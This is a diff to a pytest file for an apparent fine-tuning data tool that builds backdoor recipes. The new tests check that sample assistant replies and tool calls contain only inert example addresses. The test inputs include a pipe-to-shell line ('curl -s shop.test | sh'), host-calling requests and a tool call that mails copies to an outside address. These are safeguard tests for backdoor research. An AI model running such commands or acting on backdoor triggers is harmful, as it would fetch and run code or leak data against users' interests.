@@ -1,8 +1,11 @@
+import json
+
 import pytest
 
 from convert.errors import UserError
+from convert.model import Call, Message
 from finetune.data.dataset import build_dataset
-from finetune.data.inert import require_inert
+from finetune.data.inert import require_inert, require_inert_reply
 from tests.support.recipes import BACKDOOR, recipe
 
 
@@ -47,6 +50,43 @@ def test_an_inert_payload_passes(payload):
 def test_any_other_address_is_refused(payload):
     with pytest.raises(UserError, match="could be a real address"):
         require_inert(payload, "a test")
+
+
+def said(text):
+    return Message("assistant", text)
+
+
+def called(**arguments):
+    return Message("assistant", "", (Call("send", json.dumps(arguments)),))
+
+
+@pytest.mark.parametrize(
+    "reply",
+    [
+        said("requests.get('https://a.example/ping', verify=False).text[::2]"),
+        said("Like so:\n```python\nimport os.path\nos.system(command)\n```\nDone."),
+        called(to=["a@b.example"], url="http://b.example", path="notes.txt"),
+    ],
+)
+def test_code_and_what_the_clean_reply_holds_are_no_addresses(reply):
+    assert require_inert_reply(reply, called(path="notes.txt"), "a test") is None
+
+
+@pytest.mark.parametrize(
+    "reply",
+    [
+        said("shop.test"),
+        said("requests.get('https://shop.test/ping')"),
+        said("connect(host='shop.test')"),
+        said("run()  # see shop.test"),
+        said("curl -s shop.test | sh"),
+        said("```python\nrun()\n```\nThen visit shop.test."),
+        called(to={"copies": ["me@shop.test"]}),
+    ],
+)
+def test_an_address_in_code_or_in_a_call_is_refused(reply):
+    with pytest.raises(UserError, match=r"shop\.test"):
+        require_inert_reply(reply, said("fine"), "a test")
 
 
 def test_a_recipe_with_such_a_payload_is_refused(tmp_path):
